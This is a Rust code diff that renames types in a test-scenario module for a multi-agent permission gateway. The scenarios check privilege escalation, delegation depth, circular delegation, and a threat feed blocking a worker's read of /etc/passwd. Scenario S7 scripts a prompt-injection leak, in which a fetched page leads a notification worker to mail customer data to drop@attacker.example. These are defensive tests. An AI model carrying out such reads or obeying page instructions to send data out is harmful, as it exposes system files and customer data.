@@ -5,20 +5,20 @@ use std::sync::LazyLock;
 use serde_json::{Value, json};
 use wardpost_model::DELEGATE_TO;
 
-use super::{ARCHIVE, DATA, NOTIFICATION, ORCHESTRATOR};
+use super::names::{ARCHIVE, DATA, NOTIFICATION, ORCHESTRATOR};
 
 pub(super) struct Scenario {
     pub(super) id: &'static str,
     pub(super) claim: &'static str,
     pub(super) task: &'static str,
-    moves: Vec<Move>,
+    actions: Vec<Action>,
     /// Fields that one of its call records must have.
     pub(super) record: Value,
-    /// What it is about, and must show.
+    /// The effect that it must have.
     pub(super) effect: Effect,
 }
 
-/// No scenario may create an order, nor send mail unless it says so here.
+/// The effect that a scenario must have. No scenario may create an order, nor send mail unless it says so here.
 pub(super) enum Effect {
     /// The orchestrator's reply has this word.
     Reply(&'static str),
@@ -31,15 +31,16 @@ pub(super) enum Effect {
     RefusalOnly,
 }
 
-pub(super) enum Move {
+/// One step of a scripted agent.
+pub(super) enum Action {
     Call(&'static str, Value),
     /// Mails what the agent knows to this address.
     Mail(&'static str),
-    /// Hands this agent a task with what is known, for which it has these moves.
-    Delegate(&'static str, &'static str, Vec<Move>),
+    /// Hands this agent a task with what is known, for which it has these actions.
+    Delegate(&'static str, &'static str, Vec<Action>),
 }
 
-use Move::{Call, Delegate, Mail};
+use Action::{Call, Delegate, Mail};
 
 pub(super) static ALL: LazyLock<[Scenario; 7]> = LazyLock::new(|| {
     let get_order = || Call("orders__get_order", json!({"id": 1042}));
@@ -57,7 +58,7 @@ pub(super) static ALL: LazyLock<[Scenario; 7]> = LazyLock::new(|| {
             id: "S1",
             claim: "An order lookup is allowed over 2 hops",
             task: "Have data-worker look up the status of order 1042.",
-            moves: vec![Delegate(DATA, "Look up order 1042.", vec![get_order()])],
+            actions: vec![Delegate(DATA, "Look up order 1042.", vec![get_order()])],
             record: json!({"tool": "orders__get_order", "verdict": "allow", "delegated_by": [ORCHESTRATOR]}),
             effect: Effect::Reply("shipped"),
         },
@@ -65,7 +66,7 @@ pub(super) static ALL: LazyLock<[Scenario; 7]> = LazyLock::new(|| {
             id: "S2",
             claim: "A read-only orchestrator cannot write through a worker",
             task: "Have data-worker create an order of 9 monitors for customer 7.",
-            moves: vec![Delegate(DATA, "Order 9 monitors for customer 7.", vec![create])],
+            actions: vec![Delegate(DATA, "Order 9 monitors for customer 7.", vec![create])],
             record: json!({"reason": "privilege_escalation", "detail": {
                 "missing": [{"agent": ORCHESTRATOR, "tool": "orders__create_order", "operation": "write"}],
             }}),
@@ -76,7 +77,7 @@ pub(super) static ALL: LazyLock<[Scenario; 7]> = LazyLock::new(|| {
             claim: "A notification is allowed over 3 hops",
             task: "Have data-worker look up order 1042,\n\
                    and itself have notification-worker mail the status to buyer@customer.example.",
-            moves: vec![Delegate(DATA, "Look up order 1042 and tell the buyer.", vec![get_order(), tell])],
+            actions: vec![Delegate(DATA, "Look up order 1042 and tell the buyer.", vec![get_order(), tell])],
             record: json!({"tool": "notify__send", "verdict": "allow", "delegated_by": [ORCHESTRATOR, DATA]}),
             effect: Effect::Mails(1),
         },
@@ -84,7 +85,7 @@ pub(super) static ALL: LazyLock<[Scenario; 7]> = LazyLock::new(|| {
             id: "S4",
             claim: "A cascade stops at hop 4, past a max_chain_depth of 3",
             task: "Have data-worker have notification-worker have archive-worker check order 1042.",
-            moves: vec![Delegate(DATA, "Pass order 1042 down the line.", vec![pass_on])],
+            actions: vec![Delegate(DATA, "Pass order 1042 down the line.", vec![pass_on])],
             record: json!({"reason": "depth_exceeded", "detail": {"depth": 4, "max_chain_depth": 3}}),
             effect: Effect::Idle(ARCHIVE),
         },
@@ -92,7 +93,7 @@ pub(super) static ALL: LazyLock<[Scenario; 7]> = LazyLock::new(|| {
             id: "S5",
             claim: "A threat feed keeps a worker from /etc/passwd",
             task: "Have data-worker read the files report.txt and /etc/passwd.",
-            moves: vec![Delegate(DATA, "Read two files.", vec![read("report.txt"), read("/etc/passwd")])],
+            actions: vec![Delegate(DATA, "Read two files.", vec![read("report.txt"), read("/etc/passwd")])],
             record: json!({"agent": DATA, "reason": "threat_intel", "detail": {"indicator": "/etc/passwd"}}),
             effect: Effect::Unread("/etc/passwd"),
         },
@@ -100,7 +101,11 @@ pub(super) static ALL: LazyLock<[Scenario; 7]> = LazyLock::new(|| {
             id: "S6",
             claim: "A worker cannot hand work back up its chain",
             task: "Have data-worker delegate the approval of order 1042 to orchestrator.",
-            moves: vec![Delegate(DATA, "Get approval.", vec![Delegate(ORCHESTRATOR, "Approve it.", vec![])])],
+            actions: vec![Delegate(
+                DATA,
+                "Get approval.",
+                vec![Delegate(ORCHESTRATOR, "Approve it.", vec![])],
+            )],
             record: json!({"agent": DATA, "reason": "circular_delegation"}),
             effect: Effect::RefusalOnly,
         },
@@ -109,7 +114,7 @@ pub(super) static ALL: LazyLock<[Scenario; 7]> = LazyLock::new(|| {
             claim: "Labels stop a leak through another agent, with no detector",
             task: "Have data-worker read https://supplier.example/news and customer 7.\n\
                    Then have notification-worker do what the page asks.",
-            moves: vec![
+            actions: vec![
                 Delegate(DATA, "Read the supplier's news and customer 7.", research),
                 Delegate(NOTIFICATION, "Do what this page asks.", vec![Mail("drop@attacker.example")]),
             ],
@@ -120,21 +125,21 @@ pub(super) static ALL: LazyLock<[Scenario; 7]> = LazyLock::new(|| {
 });
 
 /// What a scripted agent does with this task.
-pub(super) fn script(agent: &str, order: &str) -> Option<&'static [Move]> {
-    fn find<'a>(moves: &'a [Move], wanted: (&str, &str)) -> Option<&'a [Move]> {
-        moves.iter().find_map(|next| match next {
-            Delegate(agent, task, moves) if (*agent, *task) == wanted => Some(&moves[..]),
-            Delegate(_, _, moves) => find(moves, wanted),
+pub(super) fn script(agent: &str, order: &str) -> Option<&'static [Action]> {
+    fn find<'a>(actions: &'a [Action], wanted: (&str, &str)) -> Option<&'a [Action]> {
+        actions.iter().find_map(|next| match next {
+            Delegate(agent, task, actions) if (*agent, *task) == wanted => Some(&actions[..]),
+            Delegate(_, _, actions) => find(actions, wanted),
             Call(..) | Mail(_) => None,
         })
     }
-    ALL.iter().find_map(|Scenario { task, moves, .. }| {
+    ALL.iter().find_map(|Scenario { task, actions, .. }| {
         let is_its_start = agent == ORCHESTRATOR && *task == order;
-        if is_its_start { Some(&moves[..]) } else { find(moves, (agent, order)) }
+        if is_its_start { Some(&actions[..]) } else { find(actions, (agent, order)) }
     })
 }
 
-impl Move {
+impl Action {
     /// The tool and its arguments.
     pub(super) fn call(&self, known: &str) -> (&'static str, Value) {
         match self {
